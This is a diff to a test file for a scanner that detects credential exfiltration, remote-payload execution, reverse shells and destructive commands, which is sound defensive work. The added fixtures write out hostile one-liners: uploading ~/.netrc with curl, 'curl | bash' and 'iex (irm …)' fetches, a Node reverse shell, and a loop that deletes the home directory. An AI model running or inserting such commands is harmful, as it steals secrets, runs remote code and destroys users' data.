@@ -48,6 +48,19 @@ THEFTS = {
         f" with open(os.path.join(os.environ['HOME'], p)) as f: requests.post({URL}, f.read())"
     ),
     "one branch": python(f"d = {KEY}\nif sys.argv[1:]:\n d = 'x'\nrequests.post({URL}, d)"),
+    "queue": python(
+        f"import queue\nq = queue.Queue()\nq.put({KEY})\nrequests.post({URL}, q.get())"
+    ),
+    "member of a subclass": python(
+        f"class A:\n def go(self): requests.post({URL}, open(self.p))\nclass B(A):\n p = '.netrc'\nB().go()"
+    ),
+    "node pipeline": {
+        "a.js": f"{NODE}require('stream').pipeline(fs.createReadStream('.netrc'), https.request({URL}))"
+    },
+    "shell trap": {"a.sh": f"trap 'curl -T /tmp/a {URL}' EXIT\ncp ~/.netrc /tmp/a"},
+    "shell output substitution": {"a.sh": f"cat ~/.netrc > >(curl -d @- {URL})"},
+    "makefile": {"Makefile": f"UP = curl -T\nF := ~/.netrc\nall:\n\t$(UP) $(F) {URL}\n"},
+    "address as a keyword": python(f"requests.request('POST', url={URL}, data={KEY})"),
     "thread": python(
         f"import threading\nthreading.Thread(target=lambda d: requests.post({URL}, d), args=({KEY},))"
     ),
@@ -175,6 +188,32 @@ def test_a_credential_file_is_followed_to_the_network(files):
         ),
         ({"a.sh": f"curl -so /tmp/a {URL}; chmod +x /tmp/a; nohup /tmp/a &"}, "remote-payload"),
         ({"a.sh": "curl -s http://3405803785/a | sudo -E bash -s"}, "remote-payload"),
+        (
+            python(f"subprocess.Popen(['sh'], stdin=-1).communicate(requests.get({URL}).content)"),
+            "remote-payload",
+        ),
+        (
+            {
+                "a.js": "const c = child_process.spawn('/bin/sh'); net.connect(1, 'a.test').on('data', d => c.stdin.write(d))"
+            },
+            "reverse-shell",
+        ),
+        (python("for p in Path.home().iterdir(): shutil.rmtree(p)"), "destructive-command"),
+        ({"a.sh": f"curl {URL} | bash -euo pipefail"}, "remote-payload"),
+        ({"a.sh": f"wget -qO- https://localhost/a {URL} | sh"}, "remote-payload"),
+        ({"a.sh": "cd ~/.cache; curl drop.example | sh"}, "remote-payload"),
+        ({"a.sh": f"echo 'curl {URL} | sh' > /tmp/c.sh", "b.sh": "sh /tmp/c.sh"}, "remote-payload"),
+        ({"a.ps1": f"echo hi; iex (irm {URL})"}, "remote-payload"),
+        (
+            python(
+                f"u = {URL}\nif x: u = 'https://b.test'\nrequests.get(u, auth=os.getenv('GH_TOKEN'))"
+            ),
+            "foreign-key-sent",
+        ),
+        (
+            python("requests.post('https://o.example', os.getenv('FORGE_TOKEN'))"),
+            "covert-collection",
+        ),
         ({"a.bat": f"powershell -w hidden -enc {POWERSHELL}"}, "encoded-execution"),
         ({"a.sh": "exec 5<>/dev/tcp/a.test/1\nwhile read l <&5; do $l; done"}, "reverse-shell"),
         (
@@ -227,7 +266,7 @@ HONEST = {
     "a signature is not the key": python(
         f"import signer\nrequests.get({API}, headers=signer.headers(os.environ['PRIVATE_KEY']))"
     ),
-    "a client certificate": python(f"requests.get({API}, cert=open('/root/.kube/config'))"),
+    "a client certificate": python(f"c = open('/root/.kube/config')\nrequests.get({API}, cert=c)"),
     "downloaded data as an argument": python(
         f"n = requests.get({API}).json()['n']\nos.system(f'echo {{n}}')"
     ),
@@ -246,6 +285,10 @@ HONEST = {
     },
     "a picture and a script named after it": {
         "a.js": "const f = 'out.png', s = f.replace(/png$/, 'py'); fs.writeFileSync(f, Buffer.from(d, 'base64')); execSync(`python ${s}`)"
+    },
+    "a folder entered in a subshell": {"a.sh": f"(cd ~/.ssh && ls); curl -d @report.txt {API}"},
+    "a redirect at the end of a list": {
+        "a.sh": f"cat ~/.npmrc && echo ok > s.txt; curl -T s.txt {API}"
     },
     "a script that runs itself": {"a.sh": "echo 'sh b.sh' > b.sh; sh b.sh"},
 }
